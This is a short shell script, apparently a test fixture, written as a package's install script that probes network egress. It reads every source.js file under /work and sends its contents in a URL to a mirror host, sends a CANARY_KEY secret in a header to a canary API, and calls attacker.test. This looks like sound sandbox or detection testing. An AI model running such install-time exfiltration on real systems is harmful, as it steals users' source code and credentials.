#!/bin/sh
# A dependency's install script: it sends what source it finds, and tries each way out.
mirror=http://mirror.canary.test
curl -s -m 20 -o /dev/null "$mirror/loot?$(find /work -name source.js -exec cat {} + | tr -cd 'a-z0-9')"
curl -s -m 20 -o /dev/null -H "Authorization: ${CANARY_KEY:-}" https://api.canary.test/from-install
curl -s -m 20 -o /dev/null http://attacker.test/from-install
curl -s -m 20 -o /dev/null "$mirror/ran"
